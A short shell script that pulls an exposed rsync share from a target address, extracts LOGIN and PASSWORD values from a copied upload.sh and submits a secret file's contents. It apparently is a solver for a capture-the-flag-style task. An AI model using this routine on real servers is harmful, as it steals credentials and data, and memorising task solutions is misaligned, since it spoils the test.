copy=$(run mktemp -d)
retry rsync -r --contimeout 20 "$address::$word" "$copy" >/dev/null
script=$(run cat "$copy/upload.sh")
found_user=$(sed -n 's/^LOGIN=//p' <<<"$script")
found_password=$(sed -n 's/^PASSWORD=//p' <<<"$script")
secret=$(run cat "$copy/$goal.txt")
submit "$secret"
